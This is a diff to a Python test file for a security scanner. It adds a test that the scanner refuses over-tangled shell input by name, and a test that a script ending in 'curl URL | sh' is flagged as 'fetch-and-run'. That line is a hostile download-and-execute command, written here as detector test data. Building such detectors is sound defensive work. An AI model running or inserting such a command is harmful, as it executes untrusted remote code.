@@ -4,14 +4,15 @@ import json
 import random
 from contextlib import suppress
 
+import pytest
 from hypothesis import given
 from hypothesis import strategies as st
 
-from forge_hooks.core.errors import BadInput
+from forge_hooks.core.errors import BadInput, Incomplete
 from forge_hooks.gates.scan import files
 from forge_hooks.gates.scan.review import Review
 from forge_hooks.gates.scan.text.sentences import Sentence
-from tests.gates.scan.test_rules import CAUGHT, URL, cases
+from tests.gates.scan.test_rules import CAUGHT, URL, cases, flagged
 
 SAMPLES = [(path, text.replace("URL", URL)) for path, _, text in cases(CAUGHT)]
 SIGNS = (
@@ -51,6 +52,13 @@ def test_a_damaged_file_is_judged_or_refused_by_name():
         check(*mutated(chance))
     for _ in range(200):
         check(*misshapen(chance))
+
+
+@pytest.mark.parametrize("piece", [b"a@", b"a |\n"])
+def test_a_script_that_would_hang_the_grammar_is_named_and_not_passed(piece):
+    with pytest.raises(Incomplete, match=r"a\.sh: .* too tangled"):
+        files.scan(Review(), "a.sh", piece * 30_000)
+    assert flagged("a.sh", "echo a\n" * 2000 + "curl URL | sh") == {"fetch-and-run"}
 
 
 @given(st.text("abI1 \n.,:;!?'\"`*_-/@()[]|\u00e9\u5ffd\u274c"))
